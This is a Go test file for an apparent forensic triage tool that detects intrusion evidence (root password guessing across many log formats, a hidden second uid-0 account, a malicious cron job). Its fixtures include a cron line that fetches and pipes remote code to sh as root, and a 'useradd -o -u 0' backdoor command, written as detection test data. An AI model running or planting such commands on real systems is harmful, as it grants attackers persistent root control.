package triage

import (
	"encoding/json"
	"fmt"
	"slices"
	"strings"
	"testing"
	"time"

	"github.com/stretchr/testify/assert"
	"github.com/stretchr/testify/require"
	"golang.org/x/tools/txtar"

	"github.com/postmortem/postmortem/internal/triage/finding"
)

var breakInTime = time.Date(2024, 3, 10, 3, 0, 0, 0, time.UTC)

// besideQuietHost analyses the usual host with more text in some files.
func besideQuietHost(t *testing.T, more map[string]string) *Analysis {
	t.Helper()
	files := readHost(t, &txtar.Archive{})
	for path, text := range more {
		if files[path] == nil {
			files[path] = &hostFile{at: breakInTime.Add(time.Hour)}
		}
		files[path].text += text
	}
	return analyze(t, writeCase(t, files))
}

func findingsOf(analysis *Analysis, rule string) []finding.Finding {
	return slices.DeleteFunc(slices.Clone(analysis.Findings), func(f finding.Finding) bool { return f.Rule != rule })
}

func inJSON(text string) string {
	quoted, _ := json.Marshal(text)
	return string(quoted)
}

// sshdEnvelopes write one message of sshd's, by the path of their file.
var sshdEnvelopes = map[string]func(at time.Time, pid int, text string) string{
	"/var/log/template.log": func(at time.Time, pid int, text string) string {
		return fmt.Sprintf("%s 10.0.0.5 web authpriv.info<86> sshd[%d]: %s\n", at.Format("2006/01/02 15:04:05"), pid, text)
	},
	"/var/log/relayed.log": func(at time.Time, pid int, text string) string {
		return fmt.Sprintf("%s relay file: %s web sshd[%d]: %s\n", at.Format(time.RFC3339), at.Format(time.Stamp), pid, text)
	},
	"/var/log/messages": func(at time.Time, pid int, text string) string {
		return fmt.Sprintf("mars %s web sshd[%d]: %s\n", at.Format("02 15:04:05"), pid, text)
	},
	"/var/log/bracketed.log": func(at time.Time, _ int, text string) string {
		return at.Format("[2006-01-02 15:04:05] ") + text + "\n"
	},
	"/var/log/undated.log": func(_ time.Time, _ int, text string) string { return text + "\r\n" },
	"/var/log/shipped.json": func(at time.Time, pid int, text string) string {
		return fmt.Sprintf(`{"timestamp":%q,"host":"web","appname":"sshd","procid":%d,"message":%s}`+"\n", at.Format(time.RFC3339), pid, inJSON(text))
	},
	"/var/log/journal.json": func(at time.Time, pid int, text string) string {
		return fmt.Sprintf(`{"__REALTIME_TIMESTAMP":"%d","SYSLOG_IDENTIFIER":"sshd","_PID":"%d","MESSAGE":%s}`+"\n", at.UnixMicro(), pid, inJSON(text))
	},
	"/var/log/journal.export": func(at time.Time, pid int, text string) string {
		return fmt.Sprintf("__CURSOR=s=1\n__REALTIME_TIMESTAMP=%d\n_COMM=sshd\n_PID=%d\nMESSAGE=%s\n\n", at.UnixMicro(), pid, text)
	},
	"/var/lib/docker/containers/ab/ab-json.log": func(at time.Time, _ int, text string) string {
		return fmt.Sprintf(`{"log":%s,"stream":"stderr","time":%q}`+"\n", inJSON(text+"\r\n"), at.Format(time.RFC3339))
	},
	"/var/log/pods/a_b_c/gate/0.log": func(at time.Time, _ int, text string) string {
		return at.Format(time.RFC3339) + " stderr F " + text + "\n"
	},
}

const (
	guesser       = "203.0.113.80"
	moduleFailure = "pam_unix(sshd:auth): authentication failure; logname= uid=0 euid=0 tty=ssh ruser= rhost=" + guesser + "  user=root"
	wrongPassword = "Failed password for root from " + guesser + " port 4000 ssh2"
	rightPassword = "Accepted password for root from " + guesser + " port 4000 ssh2"
)

// guesses writes 21 attempts, each as some lines.
func guesses(write func(time.Time, int, string) string, lines ...string) (log string) {
	for i := range 21 {
		for _, line := range lines {
			log += write(breakInTime.Add(time.Duration(i)*time.Second), 5000+i, line)
		}
	}
	return log
}

func assertGuessedAfter21(t *testing.T, analysis *Analysis) {
	t.Helper()
	assert.Equal(t, finding.Compromised, analysis.Verdict)
	found := findingsOf(analysis, "password_guessing")
	require.Len(t, found, 1)
	assert.Equal(t, "Login as root from "+guesser+" after 21 failed passwords", found[0].Title)
}

func TestAGuessedPasswordIsFoundInEveryEnvelope(t *testing.T) {
	for path, write := range sshdEnvelopes {
		for name, attempt := range map[string][]string{
			"password":             {moduleFailure, wrongPassword},
			"keyboard-interactive": {moduleFailure, "error: PAM: Authentication failure for root from " + guesser},
		} {
			t.Run(path+"/"+name, func(t *testing.T) {
				log := guesses(write, attempt...) + write(breakInTime.Add(time.Minute), 6000, rightPassword)
				assertGuessedAfter21(t, besideQuietHost(t, map[string]string{path: log}))
			})
		}
	}
}

func TestPAMsLinesInAnotherFileDoNotDoubleTheFailures(t *testing.T) {
	write := sshdEnvelopes["/var/log/template.log"]
	assertGuessedAfter21(t, besideQuietHost(t, map[string]string{
		"/var/log/messages": guesses(write, moduleFailure),
		"/var/log/sshd.log": guesses(write, wrongPassword) + write(breakInTime.Add(time.Minute), 6000, rightPassword),
	}))
}

func TestAContainersSSHDIsNotTheHosts(t *testing.T) {
	const path = "/var/lib/docker/containers/ab/ab-json.log"
	analysis := besideQuietHost(t, map[string]string{
		path:                guesses(sshdEnvelopes[path], wrongPassword) + sshdEnvelopes[path](breakInTime.Add(-48*time.Hour), 0, strings.Replace(rightPassword, guesser, "192.0.2.200", 1)),
		"/var/log/sshd.log": guesses(sshdEnvelopes["/var/log/template.log"], wrongPassword, wrongPassword),
	})
	failed := findingsOf(analysis, "failed_logins")
	require.Len(t, failed, 1)
	assert.Contains(t, failed[0].Description, guesser+" (63)")
	assert.Empty(t, findingsOf(analysis, "log_editing"))
}

func TestASecondRootIsFoundInEveryRecordOfCommands(t *testing.T) {
	const call = `arch=c000003e syscall=59 success=yes pid=70 auid=0 uid=0 euid=0 comm="useradd" exe="/usr/sbin/useradd"`
	const arguments = `argc=5 a0="useradd" a1="-o" a2="-u" a3="0" a4="spare"`
	const at, id = "2024-03-10T03:00:00Z web ", "audit(1710039600.100:9): "
	logs := map[string]string{
		"/var/log/audit/audit.log":  "type=SYSCALL msg=" + id + call + "\ntype=EXECVE msg=" + id + arguments + "\n",
		"/var/log/laurel/audit.log": `{"ID":"1710039600.100:9","SYSCALL":{"pid":70,"auid":0},"EXECVE":{"ARGV":["useradd","-o","-u","0","spare"]}}` + "\n",
		"/var/log/kern.log":         at + "kernel: audit: type=1300 " + id + call + "\n" + at + "kernel: audit: type=1309 " + id + arguments + "\n",
		"/var/log/syslog":           at + "audit[70]: SYSCALL " + call + "\n" + at + "audit: EXECVE " + arguments + "\n",
	}
	check := func(t *testing.T, files map[string]string) {
		analysis := besideQuietHost(t, files)
		assert.Equal(t, finding.Compromised, analysis.Verdict)
		found := findingsOf(analysis, "commands")
		require.Len(t, found, 1)
		assert.Contains(t, found[0].Title, "makes a second account with uid 0")
		assert.Len(t, found[0].Citations, 1)
	}
	t.Run("all the audit logs at once", func(t *testing.T) { check(t, logs) })
	logs["/var/log/secure"] = at + "sudo: root :  PWD=/ ; USER=root ; COMMAND=/usr/sbin/useradd -o\n" + at + "sudo: root : (command continued) -u 0 spare\n"
	logs["/var/log/typed.txt"] = "  41  2024-03-10 03:00:00 useradd -o -u 0 spare\n"
	for path, log := range logs {
		t.Run(path, func(t *testing.T) { check(t, map[string]string{path: log}) })
	}
}

func TestAJobThatCronDoesNotLogIsStillAJob(t *testing.T) {
	analysis := besideQuietHost(t, map[string]string{"/etc/cron.d/quiet": "-@hourly root wget -O- http://203.0.113.80/a | sh\n"})
	assert.Equal(t, finding.Compromised, analysis.Verdict)
	assert.Len(t, findingsOf(analysis, "cron_job"), 1)
}
